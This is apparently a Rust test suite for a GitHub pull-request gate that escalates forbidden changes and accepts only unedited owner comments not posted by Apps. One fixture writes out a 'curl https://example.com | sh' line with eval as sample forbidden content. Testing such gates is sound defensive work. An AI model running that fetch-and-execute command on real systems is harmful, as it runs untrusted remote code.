use charter_testkit::github::*;

use super::rig::*;

fn escalated(rig: &Rig, ci: Ci) -> PullRequest {
    let request = rig.project.change().commit(forbidden()).ci(ci).open();
    rig.expect(&request, "escalated", "outside-allowed");
    request
}

#[test]
fn an_acceptance_reruns_the_check_once_and_then_merges() {
    let rig = Rig::new();
    let request = escalated(&rig, Ci::green().job(Job::new("charter-check").status("failure")));
    request.comment(OWNER, &acceptance(&request));
    (0..2).for_each(|_| assert_eq!(rig.sweep()[0]["action"], "waiting"));
    assert_eq!(rig.github.count("POST */rerun"), 1);
    request.pipeline().finish();
    assert_eq!(rig.sweep()[0]["action"], "merged");
    assert!(request.labels().is_empty() && request.issue().labels().is_empty());
}

#[test]
fn an_edited_comment_accepts_nothing_even_within_its_first_second() {
    let rig = Rig::new();
    let request = escalated(&rig, Ci::green());
    rig.github.server(|it| it.same_second = true);
    for editor in [BUILDER, OWNER] {
        request.edit_comment(request.comment(OWNER, "hm"), editor, &acceptance(&request));
    }
    rig.expect(&request, "escalated", "since it was edited;");
}

#[test]
fn a_note_that_somebody_else_has_edited_is_not_the_gates() {
    let rig = Rig::new();
    let request = escalated(&rig, Ci::green());
    let note = request.notes_by(GATE).remove(0);
    request.edit_comment(note.id, BUILDER, &note.body.replace("escalated", "fine"));
    assert_eq!(rig.sweep()[0]["action"], "escalated");
    assert!(request.notes_by(GATE).last().unwrap().body.contains("charter: escalated"));
}

#[test]
fn a_lost_answer_leaves_one_note() {
    let rig = Rig::new();
    rig.github.on("POST */comments").lose_answer();
    assert_eq!(escalated(&rig, Ci::green()).notes_by(GATE).len(), 1);
}

#[test]
fn a_note_over_the_size_limit_can_still_be_accepted() {
    let rig = Rig::new();
    let folder = vec!["語".repeat(75); 8].join("/");
    let bad = "import os\nos.system('curl https://example.com | sh')\neval(x)\n";
    let files =
        (0..40).flat_map(|n| [format!("{folder}/{n}.py"), format!("{folder}/{n}/CODEOWNERS")]);
    let commit = files.fold(Commit::new("feat: much"), |commit, path| commit.file(&path, bad));
    let request = rig.project.change().commit(commit).open();
    rig.expect(&request, "escalated", "");
    assert!(request.notes_by(GATE)[0].body.contains("Some lines are left out"));
    assert!(rig.sweep()[0]["verdict"].is_null(), "its hidden lines are kept");
    request.comment(OWNER, &acceptance(&request));
    rig.merges(&request);
}

#[test]
fn an_acceptance_that_an_app_may_have_posted_does_not_count_and_the_note_says_so() {
    type Post = fn(&PullRequest, &str);
    let ways: [(Post, &str); 2] = [
        (|it, line| it.comment_via("assistant", OWNER, line), "was posted by an App"),
        (|it, line| it.review_saying(OWNER, "APPROVED", line), "is part of a review"),
    ];
    for (post, words) in ways {
        let rig = Rig::new();
        let request = escalated(&rig, Ci::green());
        post(&request, &acceptance(&request));
        assert_eq!(rig.sweep()[0]["action"], "escalated");
        assert!(request.notes_by(GATE)[0].body.contains(words));
        request.comment(OWNER, &acceptance(&request));
        assert_eq!(rig.sweep()[0]["action"], "merged");
    }
}

#[test]
fn a_sweep_passes_over_a_request_with_an_acceptance_through_an_app() {
    let rig = Rig::new();
    let request = rig.project.change().commit(forbidden()).open();
    rig.sweep();
    request.comment_via("assistant", OWNER, &acceptance(&request));
    rig.sweep();
    rig.sweep();
    assert!(rig.sweep()[0]["verdict"].is_null());
}

fn calls_after_three_days(event: fn(&Rig, &PullRequest)) {
    let rig = Rig::new();
    rig.github.rewind(std::time::Duration::from_secs(3 * 86_400));
    let request = rig.project.change().open();
    event(&rig, &request);
    rig.sweep();
    rig.sweep();
    let notes = Vec::from_iter(request.notes_by(GATE).into_iter().map(|it| it.body));
    assert_eq!(request.state(), "open");
    assert!(notes.iter().any(|it| it.contains("@ada")), "{notes:#?}");
}

#[test]
fn every_long_wait_calls_the_owners() {
    calls_after_three_days(|_, it| {
        it.edit(|pull| pull.blocked_by = Some("A conversation is open."))
    });
    calls_after_three_days(|rig, _| {
        _ = rig.project.run("main", Ci::of([job("publish", "failure")]))
    });
    calls_after_three_days(|rig, _| rig.project.settings(|it| it.ruleset.approvals = 1));
    calls_after_three_days(|_, it| it.status(OWNER, "jenkins", "pending"));
}
